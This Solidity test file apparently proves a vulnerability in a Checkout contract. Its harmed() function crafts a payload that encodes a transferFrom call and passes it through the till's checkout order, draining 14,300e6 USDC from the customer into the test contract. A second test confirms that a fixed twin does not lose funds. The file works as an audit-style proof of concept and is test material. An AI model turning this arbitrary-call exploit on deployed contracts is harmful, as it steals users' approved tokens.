// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../Checkout.sol";
import {Target as Fixed} from "../Checkout.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract CheckoutProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        t.faucet();
        t.dai().approve(address(t.till()), 1);
        bytes memory payload = abi.encodeCall(Coin.transferFrom, (address(t.customer()), address(this), 14_300e6));
        Till.Order memory order = Till.Order(address(this), address(t.dai()), 1, address(t.usdc()), payload);
        try t.till().checkout(order) {} catch {}
        return t.usdc().balanceOf(address(this)) == 14_700e6 && t.usdc().balanceOf(address(t.customer())) == 0;
    }
}
